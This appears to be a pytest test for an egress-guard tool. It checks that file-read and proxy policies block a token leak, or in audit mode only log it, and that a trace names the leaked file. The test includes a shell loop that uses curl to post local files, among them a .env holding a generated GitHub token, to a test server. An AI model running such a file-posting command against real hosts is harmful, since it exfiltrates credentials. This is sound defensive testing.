"""Two plain commands, one rules file, one trace."""

import pytest

from tests.support import secrets
from tests.support.command import egressguard, events
from tests.support.mount import Overlay, shell
from tests.support.origin import Origin
from tests.support.policy import write
from tests.support.proxy import Proxy


@pytest.mark.parametrize("mode", ["enforce", "audit"])
def test_a_leak_through_the_proxy_names_the_file_that_the_mount_served(tmp_path, mode):
    key = secrets.github_token()
    with Origin(tls=True) as origin:
        policy = f"""
        mode: {mode}
        file_policy: {{deny: [private], sensitive_detection: {{on_read: allow}}}}
        network_policy: {{allowed_domains: ["{origin.authority}"]}}
        """
        overlay = Overlay(tmp_path, policy)
        write(overlay.real / ".env", f"TOKEN={key}")
        write(overlay.real / "private", "plan")
        write(overlay.real / "notes", "honest")
        with overlay, Proxy(tmp_path / "policy.yaml") as proxy:
            variables = egressguard("env", "--proxy", f"127.0.0.1:{proxy.port}").stdout
            posts = f"for name in notes private .env; do curl -s {origin.url()} -d @$name || :; done"
            shell(overlay.seen, f"{variables}\n{posts}")

    arrived = [request.body.decode() for request in origin.requests if request.body]
    assert arrived == (["honest"] if mode == "enforce" else ["honest", "plan", f"TOKEN={key}"])
    denials = events("--verdict", "deny")
    assert [(event["kind"], event["enforced"]) for event in denials] == [
        (kind, mode == "enforce") for kind in ("file", "http")
    ]
    assert len({(event["session"], event["trace_id"]) for event in events()}) == 1
    assert f"came from read {overlay.seen}/.env, by curl" in egressguard("why").stdout
